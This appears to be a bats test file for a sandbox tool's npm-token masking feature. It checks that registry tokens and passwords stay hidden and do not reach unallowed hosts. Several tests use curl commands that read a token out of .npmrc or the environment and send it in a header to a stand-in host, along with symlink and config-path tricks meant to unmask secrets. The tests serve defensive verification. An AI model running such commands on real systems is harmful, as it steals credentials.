# --npm-tokens for a token in a variable, with the real npm.
# shellcheck disable=SC2016,SC2154
# Once is enough: what this tests does not depend on who runs it.
load ../helpers
load ../e2e/secrets

REGISTRY=//registry.test:8443/npm/

# A package that needs the token, and an .npmrc with these lines.
private_registry() {
	need npm
	mkdir "$T/dep"
	echo '{"name": "dep", "version": "1.0.0"}' >"$T/dep/package.json"
	publish_npm "$T/dep"
	printf '%s\n' "registry=https:$REGISTRY" update-notifier=false \
	    fetch-retries=0 "$@" >~/.npmrc
	unset TOKEN
}

@test "--npm-tokens masks a token that ~/.npmrc takes from a variable" {
	local options show='env; cat ~/.npmrc; npm view dep version'

	private_registry "$REGISTRY:_authToken=\${NPM_TOKEN}"
	export NPM_TOKEN=$REAL
	assert_equal "$(npm view dep version)" 1.0.0
	for options in '-p default' '-p untrusted' '--unset-env *_TOKEN' \
	    '-p untrusted --keep-env NPM_TOKEN' $(backends | sed 's/^/--backend=/'); do
		sbx-run --clean
		: >"$WEB/requests.log"
		read -ra options <<<"$options"
		run -0 sbx-run "${options[@]}" --npm-tokens -d registry.test -c "$show"
		refute_output_has "$REAL"
		refute_output_has 'sbx-run: '
		assert_contains "$(received)" "as $REAL"
	done
	run -1 sbx-run --npm-tokens --unset-env NPM_TOKEN -d registry.test -c "$show"
	assert_output_has E401
	run -1 sbx-run -p untrusted -d registry.test npm view dep version
	assert_output_has '(allow: --npm-tokens)'
}

@test "so it does a password, which the variable holds in base64" {
	private_registry "$REGISTRY:username=me" "$REGISTRY:_password=\"\${NPM_PASSWORD}\""
	NPM_PASSWORD=$(printf %s "$REAL" | base64)
	export NPM_PASSWORD
	assert_equal "$(npm view dep version)" 1.0.0
	run -0 sbx-run --npm-tokens -d registry.test -c 'env; cat ~/.npmrc; npm view dep version'
	refute_output_has "$NPM_PASSWORD"
}

@test "a file that a command could have written sends no variable to a host" {
	local line='//other.test:8443/:_authToken=${TOKEN}'
	local send=(-p untrusted --npm-tokens -d other.test -c
	    "curl -s -H \"X: \$(sed -n 's/.*Token=//p' ~/.npmrc)\" $B/")

	mkdir -p prefix/etc
	echo "$line" | tee .npmrc >prefix/etc/npmrc
	touch ~/.npmrc
	NPM_CONFIG_PREFIX=$PROJECT/prefix run -0 sbx-run "${send[@]}"
	NPM_CONFIG_USERCONFIG=$PROJECT/.npmrc run -0 sbx-run "${send[@]}"
	sbx-run -w "$OUTSIDE" cp .npmrc "$OUTSIDE/npmrc"
	NPM_CONFIG_USERCONFIG=$OUTSIDE/npmrc run -0 sbx-run "${send[@]}"
	echo "//other.test:8443/:_authToken=$(sbx-run --secret TOKEN@allowed.test printenv TOKEN)" \
	    >prefix/etc/npmrc
	NPM_CONFIG_PREFIX=$PROJECT/prefix run -0 sbx-run --secret TOKEN@allowed.test "${send[@]}"
	refute_contains "$(received)" "$REAL"

	echo "$line" >~/.npmrc
	run -0 sbx-run "${send[@]}"
	assert_contains "$(received)" "$REAL"
}

@test "nor does a file that the project's link leads to" {
	local send=(--secret TOKEN@allowed.test --npm-tokens -d other.test -c
	    "curl -s -H \"X: \$TOKEN\" $B/")

	echo '//other.test:8443/:_authToken=${TOKEN}' >"$OUTSIDE/downloaded"
	ln -s "$OUTSIDE/downloaded" .npmrc
	NPM_CONFIG_USERCONFIG=$PROJECT/.npmrc run -0 sbx-run "${send[@]}"
	refute_contains "$(received)" "$REAL"
	NPM_CONFIG_USERCONFIG=$OUTSIDE/downloaded run -0 sbx-run "${send[@]}"
	assert_contains "$(received)" "$REAL"
}

@test "a project that hides the file does not unmask its variable" {
	export NPM_CONFIG_USERCONFIG=$OUTSIDE/npmrc
	echo "$REGISTRY:_authToken=\${TOKEN}" >"$NPM_CONFIG_USERCONFIG"
	printf '[filesystem]\ndenyRead = %s\n' "$NPM_CONFIG_USERCONFIG" >.sbx-run.ini
	run -0 sbx-run -d registry.test printenv TOKEN
	assert_output "$REAL"
	run -0 sbx-run --npm-tokens -d registry.test printenv TOKEN
	refute_output_has "$REAL"
}
